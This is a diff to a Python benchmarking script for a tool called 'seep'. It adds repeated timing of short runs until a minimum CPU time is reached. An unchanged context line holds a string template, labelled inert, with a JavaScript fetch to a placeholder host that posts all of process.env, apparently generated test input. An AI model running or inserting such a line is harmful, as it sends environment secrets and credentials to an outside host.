@@ -19,7 +19,7 @@ from pathlib import Path
 
 from measure import timed, verdict
 
-GROWTH, TARGET_RATIO = 10, 12
+GROWTH, TARGET_RATIO, LEAST_SECONDS = 10, 12, 0.3
 # Inert text, which is never run.
 SENDS = "exports.send{0} = () => fetch('https://host{0}.example/', {{body: JSON.stringify(process.env)}});\n"
 PROGRAM = """#include <cuda_runtime.h>
@@ -122,6 +122,14 @@ def measure(command: list[str], form: str, count: int) -> tuple[float, float]:
     return cpu, float(re.findall(r"^peak memory: ([0-9.]+)", result.stderr, re.MULTILINE)[0])
 
 
+def fastest(command: list[str], form: str, count: int, repeats: int) -> tuple[float, float]:
+    """Short runs are noisy, so they are repeated for longer."""
+    runs: list[tuple[float, float]] = []
+    while len(runs) < repeats or sum(cpu for cpu, _ in runs) < repeats * LEAST_SECONDS:
+        runs.append(measure(command, form, count))
+    return min(runs)
+
+
 def measure_forms(seep: str, shape: Shape, count: int, forms: list[str], repeats: int) -> list[tuple[float, float]]:
     def prepare(*arguments: str) -> None:
         subprocess.run([seep, *arguments, "--exit-zero"], stdout=subprocess.DEVNULL, check=True)
@@ -129,7 +137,7 @@ def measure_forms(seep: str, shape: Shape, count: int, forms: list[str], repeats
     with tempfile.TemporaryDirectory() as folder:
         os.chdir(folder)
         command = [seep, *shape(count, prepare)]
-        return [min(measure(command, form, count) for _ in range(repeats)) for form in forms]
+        return [fastest(command, form, count, repeats) for form in forms]
 
 
 def main() -> int:
